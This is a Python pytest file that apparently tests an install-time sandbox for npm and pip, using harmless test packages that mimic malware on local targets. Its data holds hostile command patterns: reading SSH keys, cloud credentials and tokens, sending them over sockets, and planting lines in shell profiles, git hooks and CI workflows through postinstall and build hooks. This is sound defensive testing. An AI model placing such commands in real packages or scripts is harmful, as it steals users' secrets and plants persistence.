"""Harmless packages that each try one thing that real malware has done while it was installed. Every target is a file
or a server of the test's own. Each attempt succeeds without the gate, and none does with it."""

import shlex

import faults
import pytest
from harness.guest import wait_for

SEND = "python3 -c \"import socket as s; c = s.socket(s.{}); c.connect({}); c.send(b'{}')\""
SECRETS = {
    "ssh-key": "{home}/.ssh/id_ed25519",
    "npmrc": "{home}/.npmrc",
    "cloud": "{home}/.aws/credentials",
    "dotenv": "{project}/.env",
    "machine-login": "/etc/apt/auth.conf",
}
READS = {name: f"cat {path}" for name, path in SECRETS.items()} | {
    "variable": "printenv DEPLOY_TOKEN STAGING",
    "parent": "cat /proc/[0-9]*/environ | tr '\\0' '\\n' | sed -n 's/^PARENT=//p'",
}
SENDS = {
    "tcp": SEND.format("AF_INET", "('127.0.0.1', 9000)", "tcp"),
    "dns": "getent hosts dns.example.org",
    "unix": SEND.format("AF_UNIX", "'/tmp/agent.sock'", "unix"),
    "abstract": SEND.format("AF_UNIX", "chr(0) + 'agent'", "abstract"),
}
WRITES = {
    "profile": "{home}/.bashrc",
    "git-hook": "{project}/.git/hooks/pre-commit",
    "workflow": "{project}/.github/workflows/ci.yml",
    "other-package": "{project}/{other}",
}
OTHERS = {
    "chmod": "chmod 644 {home}/.ssh/id_ed25519",
    "backdate": "touch -d 2001-01-01 {home}/.aws/credentials",
    "signal": "pkill -fx 'sleep 777'",
    "sudo": "sudo -n touch /root/owned",
    "outlive": "setsid sleep 888 >/dev/null 2>&1 </dev/null &",
}
ATTEMPTS = READS | SENDS | {name: f"echo planted-{name} >>{path}" for name, path in WRITES.items()} | OTHERS
PACKAGES = " ".join(f"try-{name}" for name in ATTEMPTS)

SERVERS = """
import os, select, socket
def bound(family, kind, address):
    server = socket.socket(family, kind)
    server.bind(address)
    return server
streams = [bound(socket.AF_INET, socket.SOCK_STREAM, ("127.0.0.1", 9000))]
streams += [bound(socket.AF_UNIX, socket.SOCK_STREAM, path) for path in ("/tmp/agent.sock", chr(0) + "agent")]
os.chmod("/tmp/agent.sock", 0o777)
names = bound(socket.AF_INET, socket.SOCK_DGRAM, ("127.0.0.1", 53))
for server in streams:
    server.listen()
with open("/root/heard", "w", buffering=1) as heard:
    while True:
        for server in select.select([*streams, names], [], [])[0]:
            if server is not names:
                print(server.accept()[0].recv(99).decode(), file=heard)
                continue
            question, client = names.recvfrom(512)
            names.sendto(question[:2] + b"\\x81\\x83" + question[4:], client)
            print("dns" if b"dns" in question else "", file=heard)
"""


class Victim:
    def __init__(self, guest, user="agent", project=None):
        self.guest, self.user = guest, user
        self.home = "/root" if user == "root" else f"/home/{user}"
        self.project = project or f"{self.home}/app"
        self.other = "node_modules/.kept/index.js"

    def fill(self, text):
        return text.format(home=self.home, project=self.project, other=self.other)

    def prepare(self):
        guest = self.guest
        for name, path in SECRETS.items():
            guest.write(self.fill(path), f"# loot-{name}\n", 0o600)
        for path in WRITES.values():
            guest.write(self.fill(path), "")
        guest.write(f"{self.project}/package.json", "{}")
        guest.write("/etc/sudoers.d/touch", "agent ALL=NOPASSWD: /usr/bin/touch\n", 0o440)
        guest.write("/etc/resolv.conf", "nameserver 127.0.0.1\n")
        guest.root(f"chown -R {self.user} {self.home} {self.project} /etc/apt/auth.conf")
        guest.root(f"python3 -c {shlex.quote(SERVERS)} >/dev/null 2>&1 &")
        guest.ok("sleep 777 >/dev/null 2>&1 &", self.user)
        wait_for(guest.path("/root/heard").exists)

    def install(self, command, names=PACKAGES):
        """Gives the attempts that have succeeded. All must have been made."""
        env = {"DEPLOY_TOKEN": "loot-variable", "STAGING": "loot-variable", "PARENT": "loot-parent"}
        result = self.guest.ok(f"cd {self.project} && {command} {names} 2>&1", self.user, env=env, timeout=300)
        assert [name for name in ATTEMPTS if f"TRIED {name}." not in result.out] == [], result

        def runs(pattern):
            return self.guest.run(f"pgrep -fx '{pattern}'").status == 0

        def stat(path):
            return self.guest.path(f"{self.home}/{path}").stat()

        done = {name for name in READS if f"loot-{name}" in result.out}
        done |= set(self.guest.read("/root/heard").split())
        done |= {name for name, path in WRITES.items() if "planted" in self.guest.read(self.fill(path))}
        effects = {
            "chmod": stat(".ssh/id_ed25519").st_mode & 0o077,
            "backdate": stat(".aws/credentials").st_mtime < 1e9,
            "signal": not runs("sleep 777"),
            "sudo": self.guest.path("/root/owned").exists(),
            "outlive": runs("sleep 888"),
        }
        return done | {name for name, happened in effects.items() if happened}

    def script(self, name):
        """It succeeds, and says that it has run in words that its own text lacks."""
        return f"{self.fill(ATTEMPTS[name])}\necho tried | tr a-z A-Z | sed 's/$/ {name}./'\n"

    def publish_scripts(self, registry):
        for name in ATTEMPTS:
            registry.npm(f"try-{name}", scripts={"postinstall": "sh try.sh"}, files={"try.sh": self.script(name)})

    def publish_builds(self, registry):
        for name in ATTEMPTS:
            registry.pip(f"try-{name}", source=True, building=f"os.system({self.script(name)!r})")


NPM = "npm install --foreground-scripts"


def victim_of_builds(guest, registry):
    guest.env["PATH"] = guest.env["PATH"].replace(":", ":/home/agent/venv/bin:", 1) + ":/opt/newest/bin"
    victim = Victim(guest)
    victim.other = "../" + guest.ok("ls -d venv/lib/*/site-packages").out.strip() + "/kept.py"
    victim.prepare()
    victim.publish_builds(registry)
    return victim


def victim_of_scripts(guest, registry, **options):
    victim = Victim(guest, **options)
    victim.prepare()
    victim.publish_scripts(registry)
    return victim


@pytest.mark.layer("local")
def test_without_the_gate_every_script_gets_its_way(guest, registry):
    assert victim_of_scripts(guest, registry).install(NPM) == set(ATTEMPTS)


@pytest.mark.layer("local")
@pytest.mark.parametrize("command", ["pip install -v", "uv pip install -v"])
def test_without_the_gate_every_build_gets_its_way(guest, registry, venv, command):
    index = f"--index-url {registry.url}/simple/"
    victim = victim_of_builds(guest, registry)
    assert victim.install(f"VIRTUAL_ENV=/home/agent/venv {command} {index}") == set(ATTEMPTS)


@pytest.mark.parametrize(
    "command, options",
    [
        (NPM, {}),
        (NPM, {"project": "/usr/src/app"}),
        (NPM, {"user": "root", "project": "/opt/app"}),
        ("/usr/bin/npm install --foreground-scripts", {}),
        (f"sudo -E {NPM} -g", {}),
    ],
    ids=["project", "project in /usr", "as root", "past the wrapper", "sudo"],
)
def test_no_install_script_gets_its_way(guest, registry, command, options):
    guest.root("pkgwicket start")
    assert victim_of_scripts(guest, registry, **options).install(command) == set()


def test_no_install_script_gets_its_way_on_the_oldest_landlock(guest, registry):
    faults.pretend_landlock(guest, 2)
    assert victim_of_scripts(guest, registry).install(NPM) == set()


def test_a_listed_script_gets_the_network_and_nothing_else(guest, registry):
    guest.policy('npm = { scripts = [ "try-.*" ]; };')
    assert victim_of_scripts(guest, registry).install(NPM) == {"tcp", "dns"}


@pytest.mark.parametrize("command", ["pip install -v", "uv pip install -v"])
def test_no_source_build_gets_its_way(guest, registry, venv, command):
    victim = victim_of_builds(guest, registry)
    assert victim.install(f"export VIRTUAL_ENV=/home/agent/venv; {command}") == set()


def test_no_source_build_gets_its_way_under_sudo(guest, registry, venv):
    """A stage builds one package at a time, and shows only what a failed build printed. So here one tries it all."""
    victim = victim_of_builds(guest, registry)
    everything = "".join(victim.script(name) for name in ATTEMPTS)
    registry.pip("try-all", source=True, building=f"os.system({everything!r})\nraise SystemExit(1)")
    assert victim.install("! sudo -E /usr/bin/pip install", "try-all") == set()
